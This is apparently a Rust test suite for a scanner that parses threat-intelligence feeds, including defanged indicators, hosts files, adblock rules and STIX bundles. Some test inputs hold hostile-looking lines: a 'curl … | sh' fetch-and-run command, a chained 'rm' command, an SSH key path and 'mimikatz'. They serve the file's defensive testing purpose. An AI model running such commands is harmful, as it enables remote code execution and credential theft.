//! `--feed`, and the note for a feed that is given to `-f`.

use rollscan::Patterns;
use serde_json::{Value, json};

use crate::common::{Run, Sandbox};
use crate::fixtures::encode;

/// The MD5 of an empty file.
const MD5: &str = "d41d8cd98f00b204e9800998ecf8427e";

/// Nothing is found in the one file, so this prints every pattern.
fn patterns(list: impl AsRef<[u8]>, flags: &str) -> Run {
    let sandbox = Sandbox::with(&[("text", "\n")]);
    sandbox.write("list", list);
    sandbox.run(&format!("search --missing {flags} list text"))
}

fn feed(list: impl AsRef<[u8]>) -> Run {
    patterns(list, "--feed")
}

fn indicator(pattern: &str) -> Value {
    json!({"type": "indicator", "name": "Dropper", "pattern_type": "stix", "pattern": pattern})
}

fn bundle(objects: &[Value]) -> String {
    format!("{:#}", json!({"type": "bundle", "id": "bundle--1", "objects": objects}))
}

#[test]
fn feeds_are_found_as_published_and_get_a_note_as_lists() {
    let sandbox = Sandbox::with(&[("text", "q bad.example http://drop.example/a 192.0.2.7")]);
    for (list, count) in [
        ("bad[.]example\nhxxp://drop[.]example/a\n192.0.2[.]7", 3),
        ("# feed\n0.0.0.0 bad.example", 1),
        ("127.0.0.1\tbad.example\n127.0.0.1\tother.example\n", 1),
        ("||bad.example^", 1),
        ("*.bad.example", 1),
        ("bad.example  # seen in May", 1),
        (&bundle(&[indicator("[domain-name:value = 'bad.example']")]), 1),
        (&format!("{MD5}  drop.bin"), 0),
    ] {
        sandbox.write("list", list);
        let status = i32::from(count == 0);
        sandbox.run("search --feed list --total text").is(status, &format!("{count}\n"));
        let run = sandbox.run("search -f list text");
        assert_eq!((run.status, run.stderr.contains("--list-column")), (1, false), "{run:?}");
        assert!(run.stderr.contains("--feed"), "{list}: {run:?}");
    }
    assert!(patterns("id,ioc\n1,bad[.]example", "--list-column ioc -f").stderr.contains("list:2"));
    patterns("bad[.]example", "--verbatim -f").is(0, "bad[.]example\n");
}

#[test]
fn ordinary_lists_get_no_note() {
    for list in [
        "# domains\nbad.example\nhttp://bad.example/a#b\n192.0.2.7\n",
        "polka dot dress\nmeet at home.today\n",
        "a[:]\nnp.x[:]\nobj.get(dot)\nf(at)\n|| x^y\nfoo\\.bar\n[.]\n",
        "os.path  # comment\nimport os\nx = 1\n",
        "*.tar.gz\n*.min.js\n*.rs\n",
        "127.0.0.1 localhost\n",
        &format!("{MD5}\n{MD5}:secret\n"),
    ] {
        patterns(list, "-f").is(0, list);
    }
}

#[test]
fn each_kind_of_line_gives_its_indicators() {
    for (lines, expected) in [
        (
            &[
                "bad(.)example",
                "bad{DOT}example",
                "bad [ . ] example",
                "bad[[.]]example",
                "bad dot example",
                "bad\\.example",
                "bad[.example",
                "C2: bad[.]example (phishing)",
                "- bad.example",
                "1. bad.example",
                "Domain: bad.example",
                "domain=bad.example",
                "domain bad.example",
                "phishing,bad.example",
                "<bad.example>",
                "'bad.example',",
                "`bad.example`",
                "“bad.example”",
                "bad.example^",
                "bad.example: phishing",
                "seen on bad[.]example",
                "\"bad.example\"",
                "bad.example.",
                ".bad.example",
                ".bad.example phishing",
                "bad.example#seen",
                "bad.example ; seen",
                "bad.example phishing",
                "*.bad.example CNAME .",
                "::1 localhost bad.example#seen",
                "10.0.0.1 bad.example",
                "0.0.0.0 bad[.]example # other.example",
                "||*.bad.example^$all,important",
                "address=/bad.example/0.0.0.0",
                "local-zone: \"bad.example.\" always_nxdomain",
            ][..],
            "bad.example",
        ),
        (
            &[
                "hXXps[://]bad[.]example[/]a#b",
                "hxxp[s][:]//bad.example/a#b",
                "h**ps://bad.example/a#b",
                "[https]://bad.example/a#b",
                "|https://bad.example/a#b|",
            ],
            "https://bad.example/a#b",
        ),
        (
            &["hxxps//e[.]example", "URL: <https//e.example>", "https://e.example,c2"],
            "https://e.example",
        ),
        (
            &["IP: 192.0.2.7", "192.0.2.7;bad", "192.0.2.7|c2", "[192.0.2.7]", "192.0.2.7/32,c2"],
            "192.0.2.7",
        ),
        (
            &["a.example,b.example", "a.example; b.example", "IOCs: (a.example, b.example)"],
            "a.example\nb.example",
        ),
        (&["http://a.example/a,http://b.example/b|c2"], "http://a.example/a\nhttp://b.example/b"),
        (&["192.0.2.2 192.0.2.3"], "192.0.2.2\n192.0.2.3"),
        (&[&format!("MD5: {MD5} (dropper)"), &format!("name {MD5}"), &format!("f.exe|{MD5}")], MD5),
        (&["fxp://bad.example"], "ftp://bad.example"),
        (&["me[at]bad[.]example", "me AT bad DOT example", "me(@)bad.example"], "me@bad.example"),
        (&["192.0.2.7/32", "192[.]0[.]2[.]7", "192.0.2.7 scanner", "192.0.2.7#4#2"], "192.0.2.7"),
        (&["2001[:]db8[:][:]1", "2001:db8::1/128"], "2001:db8::1"),
        (&["a[.]example b[.]example", "0.0.0.0 a.example\tb.example"], "a.example\nb.example"),
        (&[&MD5.to_uppercase(), &format!("MD5 (a #1) = {MD5}"), &format!("md5:{MD5} # x")], MD5),
    ] {
        for line in lines {
            let run = feed(format!("# a\n; b\n! c\n// d\n## e\n{line}\n"));
            assert_eq!(run.stdout.trim_end(), expected, "{line}");
            // One line with a delimiter in it may be a table.
            assert!(run.stderr.lines().all(|note| note.contains("like a table")), "{run:?}");
        }
    }
}

#[test]
fn other_lines_stay_as_they_are() {
    let list = "tok_a\n!README.txt\nC:\\Users\\a\\.ssh\\id\ncmd.exe /c ping ; rm\n/wp-admin/x/\n\
                http://bad.example/?a=*,b;c\n192.0.2.7:443\n[2001:db8::1]:443\nnot at home\n";
    feed(list).is(0, list);
}

#[test]
fn the_boilerplate_of_a_hosts_file_gives_no_pattern() {
    let hosts = "127.0.0.1 localhost localhost.localdomain\r\n255.255.255.255\tbroadcasthost\r\n\
                 ::1 ip6-localhost ip6-loopback\r\nfe80::1%lo0 localhost\r\nff02::2 ip6-allrouters\r\n\
                 0.0.0.0 0.0.0.0\r\n127.0.0.1 local\r\n0.0.0.0 bad.example\r\n";
    feed(hosts).is(0, "bad.example\n");
    feed(encode(&format!("\u{FEFF}{hosts}"), "utf-16le")).is(0, "bad.example\n");
}

#[test]
fn a_note_counts_what_cannot_be_used() {
    for (lines, counts) in [
        (
            "192.0.2.0/24 ; a\n2001:db8::/32\n192.0.2.1-192.0.2.9\n192.0.2.1 - 192.0.2.9",
            "4 in all: 4 address ranges",
        ),
        ("/ad[0-9]+/\n^ad\\.\n(\\.|^)ad\\.example$", "3 in all: 3 regular expressions"),
        ("ad*.example\n*.zip\n||a*b.example^\n*", "4 in all: 4 wildcards"),
        ("@@||a.example^\n||a.example^$badfilter", "2 in all: 2 adblock exceptions"),
        ("a.example##.ad\n##.ad\na.example,b.example#@#div", "3 in all: 3 cosmetic rules"),
        (
            "192.0.2.0\t192.0.2.255\t24\t99\n192.000.002.000 192.000.002.003 30\n192.0.2.0 255.255.255.0",
            "3 in all: 3 address ranges",
        ),
        ("||a.example^$third-party\na.example^$script", "2 in all: 2 adblock rules"),
        (
            "bad[.]example reported by a.example\nbad.example see https://a.example/\n0.0.0.0 bad.example via a.example",
            "3 in all: 3 indicators in descriptions",
        ),
        ("IP addresses:", "1 in all: 1 heading"),
        ("localhost\n127.0.1.1 laptop", "2 in all: 2 local names or addresses"),
        ("192.0.2.1 bad.example", "1 in all: 1 address before a host name"),
    ] {
        let run = feed(format!("bad.example\n{lines}"));
        assert_eq!(run.stdout, "bad.example\n", "{lines}");
        assert!(run.stderr.contains("list:2: ") && run.stderr.contains(counts), "{run:?}");
    }
    let run =
        feed("[Adblock Plus 2.0]\n!Title\n-banner-\n###ad\n||a.example^$domain=b\n||bad.example^");
    assert_eq!(run.stdout, "bad.example\n");
    assert!(run.stderr.contains("1 cosmetic rule, 2 adblock rules that"), "{run:?}");
    feed("192.0.2.0/24").fails(&["list", "no indicators", "1 address range"]);
}

#[test]
fn stix_gives_each_string_that_is_compared_for_equality() {
    let objects = [
        indicator(&format!("[file:hashes.'MD5' = '{MD5}']")),
        indicator(
            r"[file:name='it\'s \\ ] = x'] OR [url:value IN ('a[.]xy', 'bbbb')] WITHIN 5 SECONDS",
        ),
        indicator(
            "[network-traffic:dst_ref.type = 'ipv4-addr' AND network-traffic:dst_ref.value = '192.0.2.7/32']",
        ),
        indicator("[windows-registry-key:values[*].data = 'cccc'] START '2020' STOP t'2021'"),
        json!({"type": "malware", "name": "not a pattern"}),
    ];
    let expected = format!("{MD5}\nit's \\ ] = x\na.xy\nbbbb\n192.0.2.7\ncccc\n");
    let lines = objects.each_ref().map(Value::to_string).join("\n");
    for text in [
        bundle(&objects),
        json!({"objects": objects}).to_string(),
        json!(objects).to_string(),
        bundle(&[json!({"type": "bundle", "objects": objects})]),
        lines,
    ] {
        feed(text).is(0, &expected);
    }
    patterns(bundle(&objects[3..]), "--list-column url --list-label name --feed")
        .is(0, "cccc\tDropper\n");
}

#[test]
fn stix_that_cannot_be_used_is_counted_or_refused() {
    let text = bundle(&[
        indicator("[url:value = 'aaaa' OR url:value LIKE 'b%']"),
        indicator("[url:value != 'c' AND url:value NOT IN ('d') AND url:value NOT = 'e']"),
        indicator("[url:value = 'unclosed"),
        json!({"type": "indicator", "pattern_type": "yara", "pattern": "rule x { a:b = 'f' }"}),
        json!({"type": "indicator", "id": "indicator--1", "pattern": "[url:value = 'g']"}),
        json!({"type": "indicator", "id": "indicator--1", "pattern": "[url:value = 'g']", "revoked": true}),
        json!({"type": "url", "value": "h"}),
    ]);
    let run = feed(&text);
    assert_eq!(run.stdout, "aaaa\n");
    for count in ["7 in all", "3 STIX patterns", "1 rule in", "2 revoked", "1 STIX observable"] {
        assert!(run.stderr.contains(count), "{run:?}");
    }
    feed(&text[..text.len() / 2]).fails(&["list", "cut off"]);
    feed(r#"[{"ioc": "a"}]"#).fails(&["list", "--list-column"]);
}

#[test]
fn tables_and_plain_feeds_are_read_in_one_run() {
    let sandbox = Sandbox::with(&[
        (
            "a.csv",
            "###\n# \"seen\",\"ioc_value\",\"type\"\n\"1\", \"a[.]example\", \"url\"\n\"2\", \"n/a\", \"x\"",
        ),
        ("b.json", r#"[{"url": "hxxp://b.example"}]"#),
        ("c.txt", "# ip, domain, url\n# url\n0.0.0.0\tc.example\n0.0.0.0\td.example\n"),
        ("d.txt", "# url\nhttp://e.example/?a,b\nhttp://f.example/?a,b\n"),
        ("other.csv", "id,host\n1,g.example\n2,h.example\n"),
        ("text", ""),
    ]);
    let search = "search --missing --list-column url --list-column ioc_value text";
    sandbox.run(&format!("{search} --feed a.csv --feed b.json --feed c.txt --feed d.txt")).is(
        0,
        "a.example\nhttp://b.example\nc.example\nd.example\nhttp://e.example/?a,b\nhttp://f.example/?a,b\n",
    );
    sandbox.run(&format!("{search} --feed other.csv")).fails(&["other.csv", "\"id\", \"host\""]);
    assert!(sandbox.run("search --feed other.csv text").stderr.contains("--list-column"));
}

#[test]
fn a_digest_is_found_as_text_and_as_a_file() {
    let upper = MD5.to_uppercase();
    let sandbox =
        Sandbox::with(&[("srv/a", ""), ("srv/b", MD5), ("srv/c", &upper), ("list", &upper)]);
    sandbox.write("sums", "0".repeat(64));
    // The state must not mistake the feed for a list with the same text.
    sandbox.write("lower", MD5);
    sandbox.run("search -l -f lower --state state srv");
    for flags in ["--feed lower --state state --all", "--feed list", "--hashes sums --feed list"] {
        let run = sandbox.run(&format!("search -l {flags} srv"));
        assert_eq!(run.stdout, "srv/a\nsrv/b\nsrv/c\n", "{run:?}");
    }
}

#[test]
fn hashes_may_be_a_table_beside_checksum_lists() {
    let other = "0".repeat(32);
    let sandbox = Sandbox::with(&[
        ("table", &format!("# seen,ioc,family\n1,{MD5},Dropper\n2,bad.example,x\n")),
        ("sums", &format!("{other}  a,b\n{other}  c,d\n")),
        ("pairs", &format!("{other},a\n{other},b\n")),
        ("srv/a", ""),
    ]);
    let lists = "--hashes sums --hashes pairs --hashes table";
    let run =
        sandbox.run(&format!("search {lists} --list-column ioc --list-label family --json srv"));
    let record = &run.records("digest")[0];
    assert_eq!([&record["source"], &record["label"]], ["table:2", "Dropper"]);
    assert!(run.stderr.contains("table:3: lines without"), "{run:?}");
    sandbox.run("search --hashes table --list-column md5 srv").fails(&["table", "\"ioc\""]);
}

#[test]
fn a_feed_comes_from_a_config_standard_input_or_the_library() {
    let hosts = "# hosts\n0.0.0.0 a.example b.example\n";
    let sandbox = Sandbox::with(&[
        ("hosts", hosts),
        ("text", "b.example"),
        ("config.toml", "[search]\nfeed = [\"hosts\"]\n"),
    ]);
    sandbox.run("search --config config.toml -c text").is(0, "text:1\n");
    sandbox.run_with_stdin("search --feed - -c text", hosts.as_bytes()).is(0, "text:1\n");
    sandbox.run("search --feed - -").fails(&["only once"]);
    sandbox.run("search --feed hosts --redact --tally text").is(0, "1\t1\thosts:2#2\n");
    let patterns = Patterns::builder().feed(sandbox.path("hosts")).build().unwrap();
    let found = patterns.matcher().find_all(b"q b.example")[0];
    assert_eq!(patterns.source(found.index).unwrap().line(), Some(2));
}

#[test]
fn random_indicators_come_back_however_they_are_written() {
    let mut rng = fastrand::Rng::with_seed(1);
    let (mut list, mut expected) = (String::new(), String::new());
    for number in 0..5000 {
        let labels = [format!("h{number}"), rng.lowercase().to_string(), "example".into()];
        let dot = rng.choice([".", ".", "[.]", "(.)", "{dot}", " [DOT] "]).unwrap();
        let (form, real) = rng
            .choice([
                ("%", "%"),
                ("0.0.0.0 %", "%"),
                ("127.0.0.1 \t %", "%"),
                ("||%^", "%"),
                ("*.%", "%"),
                ("hxxps://%/a", "https://%/a"),
            ])
            .unwrap();
        list += &form.replace('%', &labels.join(dot));
        list += rng.choice(["\n", "\r\n", " # a.example\n", "\t; b\n\n", "\n# c\n"]).unwrap();
        expected += &(real.replace('%', &labels.join(".")) + "\n");
    }
    feed(list).is(0, &expected);
}

#[test]
fn every_digest_of_a_line_is_taken_unless_it_is_the_name_of_a_file() {
    let other = "0".repeat(64);
    for flag in ["--hashes", "--feed"] {
        for between in [",", " ", "\t", "|", " dropper "] {
            let run = patterns(format!("{MD5}{between}{other}"), flag);
            assert_eq!(run.stdout, format!("{MD5}\n{other}\n"), "{flag} {between}");
        }
        patterns(format!("{MD5}  {other}"), flag).is(0, &format!("{MD5}\n"));
    }
    feed(format!("{MD5} {other} bad.example")).is(0, &format!("{MD5}\n{other}\nbad.example\n"));
    let sandbox = Sandbox::with(&[("sums", &format!("#\n{other},{MD5}")), ("a", "")]);
    assert_eq!(
        sandbox.run("search --hashes sums --json a").records("digest")[0]["source"],
        "sums:2#2"
    );
}

#[test]
fn a_cell_may_hold_two_values() {
    let table = format!("type,value\nip-dst|port,192.0.2.1|443\nfilename|md5,f.exe|{MD5}\n");
    patterns(table, "--list-column value --feed").is(0, &format!("192.0.2.1\n{MD5}\n"));
}

#[test]
fn text_that_may_hold_a_description_is_taken_whole_with_a_note() {
    let list = "curl http://a.example/x | sh\nSource: a.example\nf.exe # dropper\nhttp://a.example/x,y\na.example(c2)\n";
    let run = feed(list);
    assert_eq!(run.stdout, list);
    assert!(run.stderr.contains("list:1: 5 entries were searched for whole"), "{run:?}");
    assert!(feed("seen at bad[.]example").stderr.contains("1 entry was searched for whole"));
}

#[test]
fn a_heading_above_indicators_is_left_out() {
    for heading in ["domain", "IOC", "\"dst_ip\"", "Domain name"] {
        let run = feed(format!("# feed\r\n{heading}\r\nbad[.]example\r\n"));
        assert_eq!(run.stdout, "bad.example\n");
        assert!(run.stderr.contains("list:2: ") && run.stderr.contains("1 heading"), "{run:?}");
    }
    for list in ["mimikatz\nbad.example\n", "domain\nforest\n"] {
        feed(list).is(0, list);
    }
}

#[test]
fn stix_leaves_out_what_would_match_too_much() {
    let (hash, name) = (format!("file:hashes.MD5 = '{MD5}'"), "file:name = 'svchost.exe'");
    for (pattern, expected, note) in [
        (r"[a:key = 'HKLM\\x' AND a:values[*].data = '1']", r"HKLM\x", "1 very short"),
        (&format!("[{hash} AND {name}]"), MD5, "1 STIX string joined"),
        (&format!("[file:name IN ('a.exe', 'b.exe')] AND [{hash}]"), MD5, "2 STIX strings"),
        (&format!("[({name} OR file:name = 'a.exe') AND {hash}]"), MD5, "2 STIX strings"),
        (
            &format!("[{name} AND {hash} OR file:name = 'a.exe']"),
            &format!("{MD5}\na.exe"),
            "1 STIX string",
        ),
        (&format!("[{hash} AND file:size = 0]"), MD5, "1 STIX pattern"),
    ] {
        let run = feed(bundle(&[indicator(pattern)]));
        assert_eq!(run.stdout.trim_end(), expected, "{pattern}");
        assert!(run.stderr.contains(note), "{run:?}");
    }
    let nest = |inner, _| json!({"type": "bundle", "objects": [inner]});
    feed((0..20).fold(indicator(&format!("[{hash}]")), nest).to_string())
        .fails(&["nested too deeply"]);
}
